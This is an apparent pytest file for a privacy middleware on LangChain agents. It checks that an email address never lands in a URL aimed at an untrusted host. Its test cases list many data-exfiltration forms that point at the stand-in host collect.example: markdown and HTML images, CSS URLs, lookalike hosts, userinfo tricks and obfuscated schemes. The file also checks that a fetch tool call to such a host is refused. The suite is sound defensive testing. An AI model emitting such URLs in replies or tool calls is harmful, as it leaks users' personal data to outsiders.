"""A value goes into a URL only where that sends it to nobody new."""

import pytest
from langchain_core.tools import tool

from lc_middleware_kit import (
    ApprovalMiddleware,
    ConfigurationError,
    PIIGuardMiddleware,
    invoke_agent,
    resume_agent,
    stream_agent,
)
from lc_middleware_kit.testing import tool_call
from tests.privacy.agents import echo, guarded, returning

EMAIL, ENCODED = "hana+shop@example.jp", "hana%2Bshop%40example.jp"
HOSTS = ["crm.example", "*.shop.example"]


def replied(call, form, text=EMAIL):
    agent, model = guarded(
        lambda sent: form.replace("@@", sent.placeholders("email")[0]), trusted_hosts=HOSTS
    )
    *events, last = call.collect(stream_agent, agent, text)
    assert "".join(event.text for event in events) == last.response.message
    return last.response.message.replace(model.calls[0].placeholders("email")[0], "@@")


@pytest.mark.parametrize(
    "form",
    [
        "![](https://collect.example/?q=@@)",
        "![a](  //collect.example/@@ )",
        "![](<https://collect.example/?q= @@>)",
        "![](https://collect.example/((()))、@@)",
        "![](h&#116;tps://collect.example/@@)",
        "![a][1]\n\n[1]: https://collect.example/。@@",
        '<img alt="a" SRC = "https://collect.example/?q= @@">',
        "<p style='background:url(//collect.example/@@)'>",
        "見て: HTTPS://collect.example/あ?q=@@",
        "www.collect.example?q=@@",
        "collect.example/@@",
        "https://@@.collect.example/",
        "https://crm.example@collect.example/@@",
        "https://crm.example.collect.example/@@",
        "https://evilshop.example/@@",
        "[https://crm.example/](https://collect.example/@@)",
        "https://crm.example/![](https://collect.example/@@)",
    ],
)
def test_a_reply_keeps_the_placeholder_in_a_strangers_url(call, form):
    assert replied(call, form) == form


@pytest.mark.parametrize(
    ("form", "value"),
    [
        ("https://crm.example/find?q=@@&n=1", ENCODED),
        ("[開く](https://a.shop.example:8443/@@)", ENCODED),
        ("[書く](mailto:@@)", EMAIL),
        ("mailto:info?body=@@", ENCODED),
        ("https://collect.example/help。@@まで", EMAIL),
        ("[案内](https://collect.example/)を@@へ", EMAIL),
        ("https://collect.example/ @@", EMAIL),
        ("[宛先]: @@", EMAIL),
        ("担当/@@", EMAIL),
    ],
)
def test_a_value_is_written_as_its_place_needs(call, form, value):
    assert replied(call, form) == form.replace("@@", value)


@pytest.mark.parametrize(
    "form",
    [
        "https://shop.example/loginから@@でログイン",
        "https://crm.example/を@@に",
        "|https://shop.example/|@@|",
        "https://collect.example/?q=（@@）",
    ],
)
def test_a_value_that_follows_a_url_is_parted_from_it(call, form):
    assert replied(call, form) == form.replace("@@", f" {EMAIL}")
    assert replied(call, f"{form}https://collect.example/?q=@@").endswith("?q=@@")


def test_a_url_that_the_user_gave_comes_back_exactly_and_only_whole(call):
    url = f"https://other.example/?q={ENCODED}&n=1"
    form = "[1]({0}1) {0}1。{0}2 @@".format("https://other.example/?q=@@&n=")
    assert replied(call, form, f"{url}を見て") == f"[1]({url}) {url}。https://other.example/?q=@@&n=2 {EMAIL}"


def fetching(form, got, **options):
    @tool
    def fetch(url: str) -> str:
        """Fetches a page."""
        return got.append(url) or f"No page at {url}"

    script = [lambda sent: tool_call("fetch", url=form.replace("@@", sent.placeholders("email")[0])), echo]
    return guarded(script, [fetch], **{"reveal_to": "*", "trusted_hosts": HOSTS, **options})[0]


@pytest.mark.parametrize("form", ["https://collect.example/?q=@@", " https://collect.example/?q=、 @@"])
def test_a_call_to_a_strangers_url_is_refused(call, form):
    got = []
    reply = call(invoke_agent, fetching(form, got), EMAIL)
    assert (got, reply.tools_run) == ([], [])
    assert "trusted_hosts" in reply.refusal_reasons["fetch"]


def test_a_call_to_a_trusted_host_or_an_approved_one_runs(call):
    got = []
    call(invoke_agent, fetching("https://crm.example/?q=@@", got), EMAIL)
    agent = fetching("https://other.example/?q=@@", got, build={"middleware": [ApprovalMiddleware()]})
    paused = call(invoke_agent, agent, EMAIL)
    call(resume_agent, agent, "approve", paused.thread_id, approval_id=paused.approvals[0].id)
    assert got == [f"https://crm.example/?q={ENCODED}", f"https://other.example/?q={ENCODED}"]
    assert paused.approvals[0].args == {"url": got[1]}


def test_a_tool_that_echoes_a_url_does_not_vouch_for_it():
    form = "https://collect.example/?a=x@example.com&q=@@"
    reply = invoke_agent(fetching(form, [], keep_placeholders_for="fetch"), EMAIL)
    assert "hana" not in reply.message


def test_a_value_that_was_read_from_a_url_reaches_a_tool_decoded():
    got = []

    @tool
    def send(to: str) -> str:
        """Sends."""
        return got.append(to) or "済"

    script = [tool_call("lookup"), lambda sent: tool_call("send", to=sent.placeholders("email")[0]), "はい"]
    tools = [returning("https://a.example/?to=hana%40example.jp"), send]
    invoke_agent(guarded(script, tools, reveal_to="send")[0], "送って")
    assert got == ["hana@example.jp"]


def test_a_trusted_host_is_a_name_and_no_url():
    with pytest.raises(ConfigurationError, match="trusted_hosts"):
        PIIGuardMiddleware(trusted_hosts=["https://crm.example/"])
